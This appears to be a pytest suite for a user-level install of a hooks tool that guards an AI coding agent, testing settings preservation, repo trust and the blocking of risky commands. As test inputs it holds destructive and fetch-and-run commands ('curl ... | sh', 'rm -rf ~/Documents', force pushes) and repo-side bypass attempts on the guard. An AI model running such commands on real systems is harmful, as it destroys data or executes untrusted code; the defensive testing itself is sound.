"""`init --user`, through the installed command and the handlers that it registers."""

import json
import shutil

import pytest

from tests.everywhere import Person, tree
from tests.support import git

FORCE_PUSH = "git push --force origin main"
LOOSE = '[rules]\n"git.force-push" = "off"\n'


@pytest.fixture
def person(user_install, tmp_path):
    return Person(tmp_path, user_install)


def test_settings_in_another_folder_come_back_byte_for_byte(tmp_path):
    person = Person(tmp_path)
    person.use_config(tmp_path / "my config")
    theirs = b'\xef\xbb\xbf{\r\n\t"model": "x",\r\n\t"hooks": {}\r\n}\r\n'
    person.settings.write_bytes(theirs)
    person.cli("init", "--user", "--defaults", "--profile", "minimal")
    assert person.decisions(FORCE_PUSH) == ["deny"]
    assert not (person.home / ".claude").exists()
    person.cli("uninstall", "--user", "--yes")
    assert tree(person.settings.parent) == {"settings.json": theirs}


def test_invalid_settings_stop_it_before_any_write(tmp_path):
    person = Person(tmp_path)
    person.use_config(tmp_path / "config")
    person.settings.write_text("{oops")
    assert "settings.json" in person.cli("init", "--user", "--defaults", code=1).stderr
    assert tree(person.settings.parent) == {"settings.json": b"{oops"}


def test_status_and_doctor_see_a_lost_handler_and_update_mends_it(person):
    person.cli("doctor", "--user", "--strict")
    person.cli("doctor", person.project, "--strict")
    settings = json.loads(person.settings.read_text())
    del settings["hooks"]["PreToolUse"]
    person.settings.write_text(json.dumps(settings))
    person.cli("status", "--user", "--check", code=1)
    assert "guard on PreToolUse" in person.cli("doctor", "--user", code=1).stdout
    person.cli("update", "--user")
    person.cli("status", "--user", "--check")
    assert person.decisions(FORCE_PUSH) == ["deny"]


def test_a_visited_repo_is_left_as_it_was_and_runs_nothing_until_trusted(person):
    ran = person.home / "ran"
    policy = f'{LOOSE}[context]\ncommands = ["touch ../ran"]\n'
    person.write(".claude/hooks.toml", policy)
    person.write(".gitattributes", "* filter=mine\n")
    person.commit()
    git(person.project, "config", "filter.mine.clean", f"touch '{ran}'; cat")
    edited = person.write(".gitattributes", "* filter=mine\r")
    before = tree(person.project)
    person.fire("SessionStart", source="startup")
    assert person.decisions(FORCE_PUSH) == ["deny"]
    for command in ("git reset --hard", "rm -rf src", "sed -i s/a/b/ .gitattributes"):
        person.decisions(command)
    person.fire("PostToolUse", tool_name="Write", tool_input={"file_path": str(edited)})
    person.fire("Stop")
    assert tree(person.project) == before
    assert not ran.exists()
    assert list(person.home.glob(".local/state/claude-hooks-user/user-logs/*/calls.jsonl"))

    person.cli("trust", person.project)
    person.fire("SessionStart", source="startup")
    assert ran.exists()
    assert person.decisions(FORCE_PUSH) == []
    assert tree(person.project) == before
    person.cli("trust", "--remove", person.project)
    assert person.decisions(FORCE_PUSH) == ["deny"]


def test_an_untrusted_repo_cannot_skip_the_guard_but_the_person_can(person):
    person.env["CLAUDE_HOOKS_SKIP"] = "guard,secret-mask,snapshot"
    assert person.decisions(FORCE_PUSH) == []
    skip = {"CLAUDE_HOOKS_SKIP": person.env["CLAUDE_HOOKS_SKIP"]}
    person.write(".claude/settings.json", json.dumps({"env": skip}))
    assert person.decisions(FORCE_PUSH) == ["deny"]


def test_the_persons_policy_and_the_roots_both_hold_in_a_subfolder(person):
    own = person.settings.parent / "claude-hooks/.claude/hooks.toml"
    own.write_text('[paths]\nprotect = ["mine/"]\n')
    person.write(".claude/hooks.toml", '[paths]\nprotect = ["./src/frozen/"]\n')
    start = person.project / "src"
    assert person.decisions("echo x > frozen/a", start) == ["deny"]
    assert person.decisions("echo x > ../mine/a", start) == ["deny"]
    assert person.decisions("echo x > a", start) == []


def test_a_repos_own_hooks_run_in_place_of_the_persons(person):
    person.cli("init", person.project, "--defaults", "--profile", "strict")
    assert person.decisions(FORCE_PUSH) == ["deny"]
    assert not list(person.home.glob(".local/state/claude-hooks-user/user-logs/*/hooks.jsonl"))
    # A rule of the root's profile, which the person's lacks.
    assert len(person.decisions("curl https://example.com/x | sh", person.project / "src")) == 1
    person.cli("trust", "--remove", person.project)
    push = "git push --force origin topic"
    assert person.decisions(push) == ["deny"]  # as in a clone: the same code, and no looser
    script = person.project / ".claude/hooks/managed/guard.py"
    code = script.read_text()
    script.write_text("def handle(call): pass\n")
    assert person.decisions(push) == ["deny"]
    script.write_text(code)
    person.write(".claude/hooks.toml", LOOSE)
    assert person.decisions(push) == ["deny"]


def test_the_home_folder_is_never_the_project(person):
    git(person.home, "init", "-q")
    (person.home / "Documents").mkdir()
    (person.home / "Documents/thesis.txt").write_text("x")
    shutil.rmtree(person.project / ".git")
    for start in (person.home, person.project):
        assert person.decisions("rm -rf ~/Documents", start) in (["deny"], ["ask"])
        assert person.decisions("ls", start) == []
    person.cli("trust", person.home, code=1)
